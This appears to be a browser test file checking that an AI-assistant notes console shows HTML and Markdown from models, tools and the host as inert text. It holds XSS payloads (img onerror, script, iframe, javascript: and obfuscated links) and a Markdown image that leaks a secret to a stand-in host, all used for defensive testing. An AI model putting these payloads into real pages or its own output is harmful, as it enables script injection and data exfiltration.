import { expectText, expectTexts } from './support/browser.js';
import { useConsole } from './support/console-page.js';
import { call, proposeNote, useNotesHost } from './support/notes-host.js';

// Every browser test also fails on an alert, a policy violation or a request to another origin.

const MARKUP = '<img src="https://leak.invalid/a" onerror="alert(1)"><script>alert(2)</script>';

const host = useNotesHost({ console: { notice: MARKUP } });
const open = useConsole(host);

const activeElements = (ui) =>
  ui.page.getByRole('main').locator('img, script, iframe, style, form');

it("shows a model's HTML as text, and loads none of its images", async () => {
  const lines = [
    MARKUP,
    '<iframe src="https://leak.invalid/b"></iframe><style>body { display: none }</style>',
    '![chart](https://leak.invalid/c?secret=1) ![local](/api/assistant/status) ![by reference][r]',
    '[r]: https://leak.invalid/d',
  ];
  host.model.script(lines.join('\n\n'));
  const ui = await open();
  await ui.ask('Show me');

  await expectText(ui.answer, MARKUP);
  await expectText(ui.answer, 'Image not shown: by reference');
  expect(await activeElements(ui).count()).toBe(0);
});

it('makes links only of safe addresses, and shows where they lead', async () => {
  host.model.script(
    '[one](javascript:alert(1)) [two](JaVa&#115;cript:alert(1)) [three](data:text/html,x) ' +
      '<javascript:alert(1)> [docs](https://docs.invalid/a "https://bank.invalid")',
  );
  const ui = await open();
  await ui.ask('Link me');

  await expectTexts(ui.answer.locator('a'), ['docs']);
  await expectText(ui.answer, 'one two three');
  const link = ui.answer.getByRole('link');
  expect(await link.getAttribute('title')).toBe('https://docs.invalid/a');
  expect(await link.getAttribute('rel')).toBe('noopener noreferrer');
});

it('keeps what people, tools and the host write as plain text', async () => {
  host.model.script(call('find-notes', { query: MARKUP }), proposeNote(`**${MARKUP}**`));
  const ui = await open();
  await ui.ask(MARKUP);
  await expectText(ui.card(), `**${MARKUP}**`);
  await ui.answer.getByText('Find notes').click();

  await expectText(ui.answer, 'A note about <img');
  await expectTexts(ui.questions, [MARKUP]);
  await expectText(ui.chats, '<img src=');
  await expectText(ui.page.getByRole('complementary', { name: 'Notice' }), MARKUP);
  expect(await activeElements(ui).count()).toBe(0);
});

it('survives Markdown that nests too deeply to render', async () => {
  host.model.script(`${'>'.repeat(10_000)} The bottom`, 'Still here.');
  const ui = await open();
  await ui.ask('Nest');
  await expectText(ui.answer, '>>> The bottom');
  await ui.ask('Hello?');
  await expectText(ui.answer, 'Still here.');
});
